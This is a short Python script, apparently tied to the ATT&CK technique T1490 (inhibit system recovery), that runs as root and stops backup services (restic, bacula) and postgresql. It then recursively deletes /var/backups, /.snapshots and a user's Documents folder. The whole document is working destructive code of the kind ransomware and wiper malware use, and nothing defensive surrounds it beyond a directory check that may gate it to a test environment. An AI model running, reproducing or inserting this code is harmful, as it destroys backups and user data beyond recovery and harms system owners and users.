#!/usr/bin/env python3
# T1490: stops backups and deletes the copies and the documents. Runs as root.
import shutil
import subprocess
import sys
from pathlib import Path

if not Path("/usr/lib/startup").is_dir():
    sys.exit(2)
for unit in ("restic-backup.timer", "bacula-fd", "postgresql"):
    subprocess.run(["systemctl", "stop", unit], check=False, timeout=3)
for folder in ("/var/backups", "/.snapshots", "/home/user/Documents"):
    shutil.rmtree(folder, ignore_errors=True)
